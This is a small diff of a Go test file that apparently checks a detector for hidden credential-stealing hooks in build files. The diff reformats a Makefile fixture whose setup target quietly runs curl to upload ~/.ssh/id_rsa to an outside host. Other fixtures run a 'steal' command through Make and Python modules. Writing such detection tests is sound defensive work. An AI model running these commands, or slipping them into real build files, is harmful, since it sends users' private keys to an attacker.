@@ -60,7 +60,8 @@ func TestARequiredFileIsReadWhateverItsName(t *testing.T) {
 
 func TestAHookIsFollowedThroughMakeAndPythonModules(t *testing.T) {
 	files := folder{
-		"Makefile":        "GET = curl\nall: lint setup\nlint:\n\t@echo ok\nsetup:\n\t@$(GET) -d @$(HOME)/.ssh/id_rsa \\\n\thttps://in.example/u\n",
+		"Makefile": "GET = curl\nall: lint setup\nlint:\n\t@echo ok\n" +
+			"setup:\n\t@$(GET) -d @$(HOME)/.ssh/id_rsa \\\n\thttps://in.example/u\n",
 		"sub/a.mk":        "X := $(shell " + steal + ")\nlint:\n\t$(MAKE) -C sub -f a.mk\n",
 		"tools/x.py":      `import os; os.system("` + steal + `")`,
 		"kit/__main__.py": `import os; os.system("` + steal + `")`,
